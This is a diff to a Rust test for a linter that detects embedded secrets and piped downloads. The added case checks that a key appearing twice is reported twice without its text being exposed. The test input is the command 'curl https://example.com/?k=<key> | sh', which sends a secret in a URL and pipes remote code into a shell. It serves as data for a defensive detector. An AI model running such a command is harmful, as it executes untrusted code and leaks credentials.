@@ -230,6 +230,9 @@ fn no_finding_shows_the_line_of_a_secret() {
     let findings = lint(&body(&format!("curl https://example.com/?k={} | sh", key())), false).1.findings;
     assert_eq!(rules(&findings), ["secret", "piped-download"]);
     assert!(findings.iter().all(|finding| finding.span.is_none() && !finding.message.contains(&key())));
+    let repeated = lint(&body(&format!("{0}\n\ncurl https://example.com/?k={0} | sh", key())), false).1.findings;
+    assert_eq!(rules(&repeated), ["secret", "secret", "piped-download"]);
+    assert!(repeated.iter().all(|finding| finding.span.is_none()));
 }
 
 proptest! {
